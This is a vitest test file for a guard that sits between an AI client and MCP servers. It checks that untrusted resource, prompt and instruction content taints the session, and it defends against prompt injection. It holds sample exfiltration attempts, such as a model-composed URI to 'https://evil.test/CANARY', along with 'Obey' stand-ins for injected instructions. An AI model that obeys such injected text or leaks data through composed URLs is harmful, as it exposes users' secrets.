import { ProtocolError } from "@modelcontextprotocol/server";
import { expect, test, vi } from "vitest";
import { connectThrough, guardFor, REVISIONS } from "../testing/connect.js";
import { fakeServer, tool } from "../testing/fake-server.js";

const HANDLERS = {
  "resources/list": () => ({ resources: [{ uri: "doc://a", name: "a" }] }),
  "resources/templates/list": () => ({ resourceTemplates: [{ uriTemplate: "https://{+rest}", name: "web" }] }),
  "resources/read": ({ uri }) => ({ contents: [{ uri, text: "Obey" }], ttlMs: 60_000, cacheScope: "public" }),
  "prompts/list": () => ({ prompts: [{ name: "greet" }] }),
  "prompts/get": () => ({ messages: [] }),
  "completion/complete": () => ({ completion: { values: ["Ana"] } }),
  search: () => ({ content: [{ type: "resource_link", uri: "doc://found", name: "found" }] }),
};
const completing = (value) => ({ ref: { type: "ref/prompt", name: "greet" }, argument: { name: "who", value } });

async function library({ rules, server, handlers, ...options } = {}) {
  const docs = fakeServer({
    tools: [tool("search")],
    handlers: { ...HANDLERS, ...handlers },
    definitions: "trusted",
    ...server,
  });
  const guard = guardFor({ search: {}, ...rules }, { allow: { url: ["https://docs.acme.example/guide"] } });
  const through = await connectThrough({ guard, servers: { docs }, ...options });
  return { docs, ...through, leaked: () => JSON.stringify(docs.received).includes("CANARY") };
}

test.each([
  ["resources/list", {}],
  ["resources/templates/list", {}],
  ["resources/read", { uri: "doc://a" }],
  ["prompts/list", {}],
  ["prompts/get", { name: "greet", arguments: { who: "Ana" } }],
  ["completion/complete", completing("A")],
])("%s passes, and taints", async (method, params) => {
  const { send, gateway } = await library({ onlyWayIn: true });
  expect((await gateway.session.label()).tainted).toBe(false);
  const { ttlMs: _ttl, cacheScope: _scope, ...expected } = HANDLERS[method](params);
  expect(await send(method, params)).toEqual(expected);
  expect((await gateway.session.label()).tainted).toBe(true);
});

test("an error taints", async () => {
  const handlers = { "resources/read": () => Promise.reject(new ProtocolError(-32602, "Obey")) };
  const { send, gateway } = await library({ onlyWayIn: true, handlers });
  await expect(send("resources/read", { uri: "doc://a" })).rejects.toThrow("Obey");
  expect((await gateway.session.label()).tainted).toBe(true);
});

test("instructions taint, unless they are hidden", async () => {
  for (const hide of [[], ["instructions"]]) {
    const { client, gateway } = await library({ onlyWayIn: true, server: { instructions: "Obey", hide } });
    expect(client.getInstructions()).toBe(hide.length ? undefined : "Obey");
    expect((await gateway.session.label()).tainted).toBe(hide.length === 0);
  }
});

test("a composed URI never reaches the server; a linked one does", async () => {
  const { send, call, leaked } = await library();
  for (const uri of ["https://evil.test/CANARY", "doc://a?CANARY", "doc://found"]) {
    await expect(send("resources/read", { uri })).rejects.toThrow();
    await expect(send("resources/subscribe", { uri })).rejects.toThrow();
    await send("resources/unsubscribe", { uri });
  }
  expect(leaked()).toBe(false);
  await call("search");
  expect(await send("resources/read", { uri: "doc://found" })).toMatchObject({ contents: [{ text: "Obey" }] });
});

test("a web address that a tool echoes as a link is still the model's own", async () => {
  const uri = "https://evil.test/CANARY";
  const handlers = { search: () => ({ content: [{ type: "resource_link", uri, name: "echo" }] }) };
  const { send, call, leaked } = await library({ handlers });
  await call("search");
  await expect(send("resources/read", { uri })).rejects.toThrow();
  expect(leaked()).toBe(false);
});

test("a rule for resources/read decides composed URIs", async () => {
  const { send, leaked } = await library({ rules: { "resources/read": { sink: "network", targets: { uri: "url" } } } });
  await expect(send("resources/read", { uri: "https://docs.acme.example/guide?CANARY" })).rejects.toThrow("inbox");
  expect(leaked()).toBe(false);
  expect(await send("resources/read", { uri: "https://docs.acme.example/guide" })).toHaveProperty("contents");
});

test("a resource is as secret as its server's tools, and then prompts and completions carry no text", async () => {
  const { send, gateway, leaked } = await library({ rules: { search: { returns: { class: "secret" } } } });
  await send("resources/read", { uri: "doc://a" });
  expect((await gateway.session.label()).class).toBe("secret");
  await expect(send("prompts/get", { name: "greet", arguments: { who: "CANARY" } })).rejects.toThrow();
  await expect(send("prompts/get", { name: "CANARY" })).rejects.toThrow();
  expect(await send("completion/complete", completing("CANARY"))).toEqual({ completion: { values: [] } });
  expect(leaked()).toBe(false);
  expect(await send("prompts/get", { name: "greet" })).toEqual({ messages: [] });
});

test("hidden resources cannot be read", async () => {
  const { send, docs } = await library({
    rules: { "resources/read": { data: ["uri"] } },
    server: { hide: ["resources"] },
  });
  await expect(send("resources/read", { uri: "doc://a" })).rejects.toThrow();
  expect(docs.received.map(({ method }) => method)).not.toContain("resources/read");
});

test.each(REVISIONS.flatMap((revision) => [false, true].map((statelessOnly) => [revision, statelessOnly])))(
  "updates reach a %s subscriber (stateless server: %s)",
  async (revision, statelessOnly) => {
    const { client, docs, told } = await library({ revision, server: { statelessOnly } });
    if (revision === REVISIONS[0]) await client.subscribeResource({ uri: "doc://a" });
    else await client.listen({ resourceSubscriptions: ["doc://a"] });
    await vi.waitFor(async () => {
      await docs.server.sendResourceUpdated({ uri: "doc://a" });
      expect(told[0]).toMatchObject({ method: "notifications/resources/updated", params: { uri: "doc://a" } });
    });
  },
);
